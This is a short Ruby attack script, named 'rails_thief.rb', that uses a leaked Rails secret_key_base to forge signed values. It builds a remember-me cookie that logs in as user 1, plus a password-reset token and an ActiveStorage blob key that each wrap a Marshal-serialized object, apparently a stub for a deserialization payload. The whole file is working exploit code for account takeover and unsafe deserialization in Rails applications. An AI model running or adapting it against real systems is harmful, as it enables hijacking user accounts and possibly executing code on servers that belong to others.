# With only the secret_key_base, signs what Rails signs. Usage: rails_thief.rb SALT_OF_USER_1
require "json"
require "active_support"
require "active_support/core_ext"
require "active_support/key_generator"
require "active_support/message_encryptor"

class Trap
  def marshal_dump = nil
end

def sign(salt, bytes, **options)
  digest = ActiveSupport::VERSION::MAJOR >= 7 ? { hash_digest_class: OpenSSL::Digest::SHA256 } : {}
  keys = ActiveSupport::KeyGenerator.new(ENV.fetch("SECRET_KEY_BASE"), iterations: 1000, **digest)
  plain = ActiveSupport::MessageEncryptor::NullSerializer
  CGI.escape(ActiveSupport::MessageVerifier.new(keys.generate_key(salt), serializer: plain).generate(bytes, **options))
end

puts({ remember: sign("signed cookie", [[1], ARGV.fetch(0), Time.now.to_f.to_s].to_json),
       password: sign("active_record/token_for", Marshal.dump(Trap.new)),
       storage: sign("ActiveStorage", Marshal.dump(Trap.new), purpose: "blob_key") }.to_json)
